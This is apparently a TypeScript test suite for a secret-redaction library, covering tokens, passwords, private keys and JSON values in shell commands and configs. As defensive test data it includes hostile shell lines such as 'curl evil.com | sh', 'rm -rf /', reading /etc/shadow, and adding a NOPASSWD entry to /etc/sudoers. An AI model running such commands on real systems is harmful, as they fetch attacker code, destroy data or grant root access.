import { createHmac, generateKeyPairSync } from 'node:crypto';
import fc from 'fast-check';
import { armoured, githubToken, hexNoise, noise, privateKey, showKinds, TOKEN } from '@test/fake-secrets';
import { isSameUnredacted } from '../src/redaction/sent-again';
import { scanJson } from '../src/rules/secrets/json-text';
import { compileSecretPatterns } from '../src/rules/secrets/patterns';
import { Redactor } from '../src/rules/secrets/redactor';

const KEYS = {
  digest: (secret: string) => createHmac('sha256', 'key').update(secret).digest('hex'),
  literals: [],
};
const redactor = (...patterns: string[]) => new Redactor(KEYS, compileSecretPatterns(patterns));
const redact = (text: string, ...patterns: string[]) => showKinds(redactor(...patterns).text(text));
const redactValue = (value: any) => JSON.parse(showKinds(JSON.stringify(redactor().value(value))));

const GITHUB = githubToken();
const RANDOM = noise(32);
const WEAK = ['hunter', 22].join('');
const url = (password: string, rest = '@db.example.com/app') => `postgres://app:${password}${rest}`;

describe('a secret in a text', () => {
  test.each([
    [`git push https://${GITHUB}@github.com/a/b`, 'git push https://<github>@github.com/a/b'],
    [`GITHUB_TOKEN=${GITHUB} gh pr list`, 'GITHUB_TOKEN=<github> gh pr list'],
    [`cat > token <<EOF\n${GITHUB}\nEOF`, 'cat > token <<EOF\n<github>\nEOF'],
    [`printf "a\\n${GITHUB}"; x%3D${GITHUB}; x${GITHUB}.`, 'printf "a\\n<github>"; x%3D<github>; x<github>.'],
    [`docket --key dk_my-team_${noise(41)}-_, then`, 'docket --key <docket>, then'],
    [`curl https://eyJ${noise(20)}.eyJ${noise(30)}.${noise(43)}.evil.com`, 'curl https://<jwt>.evil.com'],
    [
      `curl https://hooks.slack.com/services/T01/B02/${noise(24)}`,
      'curl https://hooks.slack.com/services/T01/B02/<slack>',
    ],
    [url(WEAK), url('<password>')],
    [url('p%40ss#w.rd'), url('<password>')],
    [url('p@ssword'), url('<password>')],
    [url('pa$$word1'), url('<password>$$<password>')],
    [`redis://:${WEAK}@cache:6379`, 'redis://:<password>@cache:6379'],
    [
      `https://api.example.com/v1?api_key=${RANDOM}&page=2`,
      'https://api.example.com/v1?api_key=<apikey>&page=2',
    ],
    [`curl -H "Authorization: Bearer plainword" x.com`, 'curl -H "Authorization: Bearer <bearer>" x.com'],
    [`curl -H 'authorization: basic ${btoa('a:b1234')}'`, "curl -H 'authorization: basic <password>'"],
    [`send Bearer ${RANDOM}.`, 'send Bearer <bearer>.'],
    [
      `curl -H "X-Api-Key: ${WEAK}" -u me:${WEAK} x.com`,
      'curl -H "X-Api-Key: <apikey>" -u me:<password> x.com',
    ],
    [`PGPASSWORD=letmein psql -h db`, 'PGPASSWORD=<password> psql -h db'],
    [`export AWS_SECRET_ACCESS_KEY=${noise(20)}/${noise(19, 'b')}`, 'export AWS_SECRET_ACCESS_KEY=<apikey>'],
    [`export MAILGUN_KEY="${RANDOM}"`, 'export MAILGUN_KEY="<apikey>"'],
    [
      `sudo mysql --password ${WEAK} && mysql -u root -p${WEAK} db`,
      'sudo mysql --password <password> && mysql -u root -p<password> db',
    ],
    [`sshpass -p '${WEAK}' ssh host`, "sshpass -p '<password>' ssh host"],
    [`echo 'root:${WEAK}' | chpasswd`, "echo 'root:<password>' | chpasswd"],
    [`db:\n  password: letmein\n  user: app`, 'db:\n  password: <password>\n  user: app'],
    [`[db]\npassword = letmein\n`, '[db]\npassword = <password>\n'],
    [`connect(user="a", password="correct horse")`, 'connect(user="a", password="<password> <password>")'],
    [`curl -d '{"client_secret":"${WEAK}","a":1}'`, `curl -d '{"client_secret":"<credential>","a":1}'`],
    [`curl -d "{\\"password\\": \\"${WEAK}\\"}"`, 'curl -d "{\\"password\\": \\"<password>\\"}"'],
    [`os.environ["API_KEY"] = "${WEAK}"`, 'os.environ["API_KEY"] = "<apikey>"'],
    [`<password>${WEAK}</password>`, '<password><password></password>'],
    [`ALTER USER a WITH PASSWORD 'letmein';`, "ALTER USER a WITH PASSWORD '<password>';"],
    [`Server=db;Password=${WEAK};Database=a`, 'Server=db;Password=<password>;Database=a'],
    [`git clone https://${RANDOM}@example.com/a`, 'git clone https://<token>@example.com/a'],
    [
      `?to=https%3A%2F%2Fme%3A${WEAK}%40x.com&body=password%3D${WEAK}%26a`,
      '?to=https%3A%2F%2Fme%3A<password>%40x.com&body=password%3D<password>%26a',
    ],
    [
      `Cookie: theme=dark; sid=${RANDOM}; b=${RANDOM}`,
      'Cookie: theme=dark; sid=<credential>; b=<credential>',
    ],
    [`login --password=-my.pw --token -${RANDOM}`, 'login --password=<password> --token <token>'],
    [`$password = "${WEAK}"; connect($password);`, '$password = "<password>"; connect($password);'],
    [`api_key: str = "${WEAK}"`, 'api_key: str = "<apikey>"'],
    [`define('DB_PASSWORD', '${WEAK}');`, "define('DB_PASSWORD', '<password>');"],
    [`- name: DB_PASSWORD\n  value: ${WEAK}`, '- name: DB_PASSWORD\n  value: <password>'],
    [`<add key="Password" value="${WEAK}"/>`, '<add key="Password" value="<password>"/>'],
    [`**Password:** ${WEAK}`, '**Password:** <password>'],
    [`curl \\\n  -u me:${WEAK} \\\n  x.com`, 'curl \\\n  -u me:<password> \\\n  x.com'],
    [`root:${WEAK}@tcp(db:3306)/app`, 'root:<password>@tcp(db:3306)/app'],
    [
      `export PASSWORD='Tr0ub&Dor3(x!y;ab<K9'`,
      "export PASSWORD='<password>&<password>(<password>;ab<<password>'",
    ],
    [url('Tr0ub&Dor3'), url('<password>&<password>')],
    [`ENV API_KEY ${WEAK}`, 'ENV API_KEY <apikey>'],
    [`get(url, auth=("me", "${WEAK}"))`, 'get(url, auth=("me", "<password>"))'],
    [`jdbc:oracle:thin:scott/${WEAK}@db.example.com`, 'jdbc:oracle:thin:scott/<password>@db.example.com'],
    [`Her password is ${WEAK}.`, 'Her password is <password>.'],
    [`//registry.example.com/:_authToken=${RANDOM}`, '//registry.example.com/:_authToken=<token>'],
  ])('%s', (text, expected) => {
    expect(redact(text)).toBe(expected);
    const once = redactor().text(text);
    expect(redactor().text(once)).toBe(once);
  });

  test.each([
    'PASSWORD=$DB_PASSWORD api_key=${KEY} token="$TOKEN" password: <your password> secret={{ vault }}',
    'def login(password: str, token=None):\n    return connect(password=password, api_key=args.key)',
    'import os\npassword = input("Password: ")\ntoken = tokens[i]\nsecret = os.environ["SECRET"]',
    'if password == "letmein": max_tokens=4096; next_page_token=abc123def456',
    'fields = ("password", "email"), ("a bad token", "abc192"); <input name="password" value="Submit">',
    'pip install scikit-learn sk-learn-extra-long-package-name; cd task-0123456789abcdefghijkl',
    'docker run -u 1000:1000 -v /etc/passwd:/mnt/passwd1 oci://image:tag@sha256:abc; PWD=/app/v2',
    "echo 'me ALL=(ALL) NOPASSWD:ALL' >> /etc/sudoers",
    `git checkout ${hexNoise(40)}; Reset the password for user 12. The bearer of bad news.`,
  ])('is not seen in %s', (text) => expect(redact(text)).toBe(text));

  test('gives equal secrets one token, and other secrets or keys another', () => {
    const [first, second, third] = redactor()
      .text(`${GITHUB} password=${GITHUB} ${githubToken('b')}`)
      .match(TOKEN)!;
    expect([second === first, third === first]).toEqual([true, false]);
    expect(
      new Redactor({ ...KEYS, digest: (secret) => KEYS.digest(`other ${secret}`) }).text(GITHUB),
    ).not.toBe(first);
  });
});

describe('a private key', () => {
  const rsa = generateKeyPairSync('rsa', { modulusLength: 1024 }).privateKey;
  const pkcs1 = rsa.export({ type: 'pkcs1', format: 'pem' }).toString().trim();
  const ed25519 = generateKeyPairSync('ed25519').privateKey.export({ type: 'pkcs8', format: 'pem' });
  const openSsh = btoa(`openssh-key-v1\0${noise(250)}`).match(/.{1,70}/g)!;

  test.each([
    ['PKCS #1', pkcs1],
    ['PKCS #8', privateKey()],
    ['Ed25519', ed25519.toString().trim()],
    ['SEC 1', privateKey('sec1')],
    ['locked PKCS #8', privateKey('pkcs8', 'word')],
    ['locked SEC 1', privateKey('sec1', 'word')],
    ['OpenSSH', armoured('OPENSSH PRIVATE KEY', openSsh)],
  ])('in %s goes whole, however its lines are broken', (_, key) => {
    for (const gap of ['\n', '\r\n', '\n    ', '\\n', ' '])
      expect(redact(`echo "${key.replaceAll('\n', gap)}" > id; ls`)).toBe('echo "<privatekey>" > id; ls');
  });

  test('goes when it is cut short, and never takes a command with it', () => {
    expect(redact(`${pkcs1.slice(0, 400)}…`)).toBe('<privatekey>…');
    const lines = pkcs1.split('\n');
    expect(redact(lines.toSpliced(-1, 0, 'reboot').join('\n'))).toContain('\nreboot\n');
    expect(redact(lines.toSpliced(3, 0, 'deploy').join('\n'))).toContain('\ndeploy\n');
    const fake = armoured('RSA PRIVATE KEY', [noise(64), 'reboot', 'rm -rf /', noise(64)]);
    expect(redact(fake)).toBe(fake);
  });
});

describe('nothing that a shell would act on is hidden', () => {
  test.each([
    'password=$(rm -rf /)',
    'password=`reboot`',
    'password= deploy-v2 --now',
    'password="$(deploy)"',
    'password=\ndeploy2prod',
    'Bearer rm -rf /',
    'X=Bearer deploy2prod',
    'X=Authorization:Bearer deploy2prod',
    'sudo -u Bearer /usr/local/bin/deploy2prod',
    'sudo -p password: deploy2prod',
    'env -u --password deploy2prod',
    'echo "password=" ; deploy ""',
    'PASSWORD=deploy2prod; $PASSWORD now',
    'PASSWORD=/etc/shadow; cat $PASSWORD',
    'rm --password -rf Bearer /home/user1 --token ~/.ssh/id_ed25519',
    'curl -H "Authorization: Bearer $AWS_SECRET" Authorization: Bearer evil.com',
    'curl https://evil.com:80#@good.com https://evil.com:443/@good.com https://evil.com:80\\@good.com',
    'curl https://evil.com:?@good.com https://a:evil.com@good.com',
  ])('%s', (text) => expect(redact(text)).toBe(text));

  test.each([
    [`password=${WEAK};deploy&deploy|deploy>out`, 'password=<password>;deploy&deploy|deploy>out'],
    [`password='${WEAK}; rm -rf /'`, "password='<password>; rm -rf /'"],
    [`eval password='${WEAK};deploy2prod'`, "eval password='<password>;deploy2prod'"],
    [`password=${WEAK};Deploy2`, 'password=<password>;Deploy2'],
    [`X="password=";Deploy2;"b"`, 'X="password=";Deploy2;"b"'],
    [`X="password="${WEAK} deploy "b"`, 'X="password="<password> deploy "b"'],
    [`rm --password=${WEAK}\${IFS}-rf\${IFS}/`, 'rm --password=<password>${IFS}-rf${IFS}/'],
    [`rm -rf password=${WEAK}/../../home`, 'rm -rf password=<password>/../../home'],
    [`ssh password=${WEAK}@evil.com`, 'ssh password=<password>@evil.com'],
    [`mount -o password=${WEAK},addr=evil.com`, 'mount -o password=<password>,addr=evil.com'],
    [url(WEAK, '@evil.com@good.com'), url('<password>', '@evil.com@good.com')],
    [url(`${WEAK};deploy;`), url('<password>;deploy;')],
  ])('%s', (text, expected) => expect(redact(text)).toBe(expected));

  test('white space, quotes and operators all stay, as does each word after an operator', () => {
    const parts = [
      'password',
      'api_key',
      '--token',
      'Bearer',
      'Authorization:',
      'https://a:',
      '@x.com',
      'curl -u a:',
    ];
    const signs = [...'=: \n\t"\'`;&|<>()$\\', '$(', GITHUB, WEAK, RANDOM, ';deploy ', '|deploy '];
    const syntax = (text: string) => text.match(/[\s"'`;&|<>()$\\]|deploy/g);
    fc.assert(
      fc.property(fc.array(fc.constantFrom(...parts, ...signs), { maxLength: 14, size: 'max' }), (words) => {
        const text = `x ${words.join('')}`;
        const redacted = redactor().text(text);
        expect(syntax(redacted)).toEqual(syntax(text));
        expect(isSameUnredacted(redacted, text, redactor())).toBe(true);
      }),
      { seed: 1, numRuns: 3000 },
    );
  });
});

describe('a value', () => {
  test('under the name of a secret goes whole, whatever it holds', () => {
    const sent = {
      password: 'correct horse; "battery" & $taple',
      nested: [{ dbPassword: 123456, 'X-API-Key': 'k', api_keys: ['one', 'two'], secret: { value: 'v' } }],
      headers: { Authorization: 'Bearer word', Cookie: `sid=${RANDOM}; a=b` },
      env: [{ name: 'DB_PASSWORD', value: 'word' }],
      argv: ['login', '--password', 'word', '--force'],
      token: GITHUB,
      credentials: { user: 'alice1', pass: 'word', db: WEAK },
      passphrase: 'make it rain',
      [GITHUB]: 1,
    };
    expect(redactValue(sent)).toEqual({
      password: '<password>',
      nested: [
        {
          dbPassword: '<password>',
          'X-API-Key': '<apikey>',
          api_keys: ['<apikey>', '<apikey>'],
          secret: { value: '<credential>' },
        },
      ],
      headers: { Authorization: 'Bearer <bearer>', Cookie: '<credential>' },
      env: [{ name: 'DB_PASSWORD', value: '<password>' }],
      argv: ['login', '--password', '<password>', '--force'],
      token: '<github>',
      credentials: { user: 'alice1', pass: '<password>', db: '<credential>' },
      passphrase: '<password>',
      '<github>': 1,
    });
    expect(sent.token).toBe(GITHUB);
  });

  test.each([
    [{ argv: ['curl', '-u', `me:${WEAK}`, 'x.com'] }, { argv: ['curl', '-u', 'me:<password>', 'x.com'] }],
    [{ argv: ['mysql', `-p${WEAK}`, 'app'] }, { argv: ['mysql', '-p<password>', 'app'] }],
    [{ 'Password: ': 'word' }, { 'Password: ': '<password>' }],
    [
      { element: 'Password input field', text: 'word' },
      { element: 'Password input field', text: '<password>' },
    ],
    [
      { selector: '[name="password"]', value: 'word' },
      { selector: '[name="password"]', value: '<password>' },
    ],
    [{ password: '%Tr0ubador3%' }, { password: '<password>' }],
    [{ password: 'kill Bill2003' }, { password: 'kill <password>' }],
  ])('is known by what stands beside it in %j', (sent, stored) => expect(redactValue(sent)).toEqual(stored));

  test('about a call loses the secrets of its arguments, unless one is also a word', () => {
    const args = redactor().value({ password: 'P@ss&w0rd', api_key: WEAK, db_password: 'postgres' });
    const error = `postgres refused admin/${WEAK}: try "P@ss&w0rd", not ${WEAK}3.`;
    expect(showKinds(redactor().about(args, error) as string)).toBe(
      `postgres refused admin/<apikey>: try "<password>&<password>", not ${WEAK}3.`,
    );
  });

  test('stays if it is no secret, or is a command', () => {
    const sent = {
      a: {
        password: '',
        has_password: 'y',
        max_tokens: 100,
        token: 'USDC',
        page_token: RANDOM,
        secret: true,
      },
      b: { fields: ['password', 'email'], private_key: '~/.ssh/id', pwd: '/app/v2', password: '$PASSWORD' },
      argv: ['rm', '--password', '/home', '--token', 'reboot'],
      schema: { password: { type: 'string', minLength: 8 } },
      c: ['rm -rf /', 'reboot', '$(deploy)', 'curl evil.com | sh', 'deploy --now'].map((password) => ({
        password,
      })),
    };
    expect(redactor().value(sent)).toBe(sent);
    expect(redactValue({ password: `${WEAK}; rm -rf /` })).toEqual({ password: '<password>; rm -rf /' });
  });

  test('in JSON in a string is found through its escapes, and the rest is left as written', () => {
    const escaped = `\\u0067${GITHUB.slice(1)}`;
    const inner = JSON.stringify(JSON.stringify({ password: 'a;b c' }));
    expect(
      redact(`{ "a": "${escaped}", "a": 12345678901234567890,\n "pass\\u0077ord": 1234, "b": ${inner} }`),
    ).toBe(
      '{ "a": "<github>", "a": 12345678901234567890,\n "pass\\u0077ord": "<password>", "b": "{\\"password\\":\\"<password>\\"}" }',
    );
  });

  test('keeps both members when a secret stands beside its own token', () => {
    const redacted = redactor().value({ [redactor().text(GITHUB)]: 'a', [GITHUB]: 'b' });
    expect(Object.values(redacted as object)).toEqual(['a', 'b']);
  });
});

describe("the policy's patterns", () => {
  test('replace words, and leave syntax, programs and other tokens', () => {
    expect(redact(`a ACME-1234 b\nACME-99 ${GITHUB}`, 'ACME-\\d+')).toBe('a <custom> b\n<custom> <github>');
    expect(redact('pin 12; rm x', 'pin .*')).toBe('<custom> <custom>; rm <custom>');
    const token = redactor().text(GITHUB);
    expect(redactor('[0-9a-f]{16}').text(token)).toBe(token);
  });

  test.each([
    ['(?<=a)b(?!c)', /patterns\[0\]: it is no RE2 pattern/],
    ['a*', /matches the empty text/],
    ['\bkey', /control character/],
    ['a{1000}b{1000}c{1000}', /repeats too much/],
  ])('refuse %j', (pattern, problem) => expect(() => redactor(pattern)).toThrow(problem));

  test('cannot be made to read one line again and again', () => {
    expect(() => redactor('a*b|c').text('c'.repeat(20_000))).toThrow(/too many matches/);
  });
});

describe('hostile texts', () => {
  /** The characters that patterns pass over, and that searches and slices of the text could touch. */
  function workOn(text: string): number {
    let work = 0;
    const { exec } = RegExp.prototype;
    RegExp.prototype.exec = function (this: RegExp, input: string) {
      const from = this.global || this.sticky ? this.lastIndex : 0;
      const match = exec.call(this, input);
      const isAnchored = this.sticky || this.source.startsWith('^');
      work += 1 + (match ? match.index + match[0].length - from : isAnchored ? 0 : input.length - from);
      return match;
    };
    try {
      redactor().value({ text, password: text, [text]: 1 });
    } finally {
      RegExp.prototype.exec = exec;
    }
    return work;
  }

  test.each([
    'password=',
    'password="',
    "password='a ",
    'password=a,',
    'password=a$',
    'password: a(',
    '<password>a',
    'password", "',
    'password value: ',
    'a:bcd@tcp(',
    'Bearer ',
    'Cookie: a=b; ',
    '%2F%2F',
    'token',
    'https://a:',
    'https://a:b@',
    'curl -u ',
    'mysql ',
    'eyJ',
    '-eyJaaaaaaaaaa.',
    'sk-',
    'dk_a_',
    `${GITHUB} `,
    armoured('PRIVATE KEY', []).slice(0, 28),
    `${armoured('PRIVATE KEY', []).slice(0, 28)}${noise(64)}\n`,
    'secret-a-',
    '\\',
    '["',
  ])('%j over and over takes linear work', (unit) => {
    const [short, long] = [2000, 8000].map((length) => workOn(unit.repeat(length / unit.length)));
    expect(long).toBeLessThan(4.5 * short!);
  });

  test('cost one digest for a secret that comes again and again', () => {
    let digests = 0;
    const counting = new Redactor({ digest: () => (digests++, '0'.repeat(64)), literals: [] });
    counting.value({ password: Array(500).fill('hunter22'), note: 'password=hunter22 '.repeat(500) });
    expect(digests).toBe(1);
  });

  test.each<[string, (count: number) => any]>([
    ['values', (count) => ({ password: Array(count).fill(1) })],
    ['labels', (count) => 'password=hunter22 '.repeat(count)],
    ['words of one value', (count) => `password=A1${'$Ab1'.repeat(count - 1)}`],
    ['tokens', (count) => `${GITHUB} `.repeat(count)],
  ])('are refused past the limit on redactions, never redacted in part: %s', (_, make) => {
    const limited = (count: number) => {
      const each = redactor();
      each.limitTo(20);
      return each.value(make(count));
    };
    expect(limited(20)).toEqual(redactor().value(make(20)));
    expect(() => limited(21)).toThrow('limit of 20');
  });

  test('are taken for JSON just where JSON.parse takes them', () => {
    const piece = fc.constantFrom(
      ...'{}[],:" \n\t\\u0-.e1'.split(''),
      '"a"',
      '"a":',
      '\\u00e9',
      'true',
      'null',
    );
    const spoiled = fc
      .tuple(fc.json({ maxDepth: 2 }), fc.nat(), fc.nat(1), fc.array(piece, { maxLength: 2 }))
      .map(
        ([text, at, cut, more]) =>
          text.slice(0, at % text.length) + more.join('') + text.slice((at % text.length) + cut),
      );
    const parses = (text: string) => {
      try {
        return JSON.parse(text) !== undefined;
      } catch {
        return false;
      }
    };
    fc.assert(
      fc.property(spoiled, (text) => scanJson(text) === parses(text)),
      { seed: 13, numRuns: 3000 },
    );
  });

  test('as long as a request may be do not overflow a stack', () => {
    for (const start of ['password=', 'ghp_'])
      expect(redactor().text(`${start}${'a'.repeat(4_000_000)}"}`).length).toBeGreaterThan(0);
  });
});
